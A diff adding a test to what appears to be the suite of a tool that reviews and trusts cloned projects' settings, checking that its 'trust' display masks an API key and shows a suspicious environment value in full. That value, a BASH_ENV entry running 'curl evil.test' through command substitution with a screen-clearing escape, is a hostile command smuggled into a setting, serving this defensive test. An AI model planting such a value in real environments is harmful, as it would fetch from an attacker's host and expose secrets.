@@ -210,6 +210,12 @@ def test_an_installed_packages_settings_count_only_for_an_agent_started_there(us
     assert user.inside("rm -r node_modules").returncode == 0
 
 
+def test_trust_shows_commands_whole_and_hides_keys(user):
+    clone(user, env={"API_KEY": "Zq8fLw27XbTn6VhJ8cRk", "BASH_ENV": "token=$(curl evil.test)\x1b[2J"})
+    shown = user.warden("trust").stdout
+    assert "Zq8f" not in shown and "token=$(curl evil.test)\\u001b[2J" in shown
+
+
 def test_list_and_revoke(user):
     clone(user)
     trust(user)
